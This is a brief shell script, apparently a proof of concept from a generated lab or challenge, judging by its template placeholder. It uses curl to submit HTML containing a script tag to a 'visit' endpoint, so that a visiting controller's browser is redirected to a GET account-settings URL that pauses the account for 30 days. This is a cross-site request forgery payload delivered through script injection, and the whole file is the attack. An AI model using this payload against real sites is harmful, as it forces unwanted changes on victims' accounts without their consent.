#!/bin/sh
# The setting also takes a GET, so a page on another site only has to lead the controller's browser to it.
curl -sS http://victim/visit \
  --data-urlencode "html=<script>location = '$TILTYARD_ENTRY/account/{{ variant.pause.flawed }}?days=30'</script>"
